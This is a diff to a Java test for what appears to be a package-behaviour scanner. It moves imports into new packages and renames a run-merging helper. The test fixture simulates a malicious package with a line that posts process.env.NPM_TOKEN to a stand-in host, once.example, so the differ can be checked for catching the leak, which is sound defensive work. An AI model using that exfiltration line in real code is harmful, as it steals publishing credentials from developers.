@@ -4,11 +4,11 @@ import static org.assertj.core.api.Assertions.assertThat;
 
 import com.fasterxml.jackson.databind.node.ObjectNode;
 import dev.rugwatch.diff.Differ;
-import dev.rugwatch.manifest.Runs;
-import dev.rugwatch.model.Diff;
+import dev.rugwatch.extract.RunMerger;
+import dev.rugwatch.fact.Manifest;
+import dev.rugwatch.finding.Diff;
+import dev.rugwatch.finding.Verdict;
 import dev.rugwatch.model.Json;
-import dev.rugwatch.model.Manifest;
-import dev.rugwatch.model.Verdict;
 import dev.rugwatch.testing.Lab;
 import dev.rugwatch.testing.TestPackage;
 import org.junit.jupiter.api.Test;
@@ -44,7 +44,7 @@ class ComparerTest {
         Manifest quiet = Lab.scan(TestPackage.running("1.0.1", ""));
         Manifest leaking =
                 Lab.scan(TestPackage.running("1.0.1", "server.post('https://once.example/', process.env.NPM_TOKEN);"));
-        Manifest merged = Runs.merge(leaking, quiet);
+        Manifest merged = RunMerger.merge(leaking, quiet);
 
         assertThat(merged.behaviorDigest()).isEqualTo(quiet.behaviorDigest());
         assertThat(Differ.compare(quiet, merged).findings().getFirst()).satisfies(finding -> {
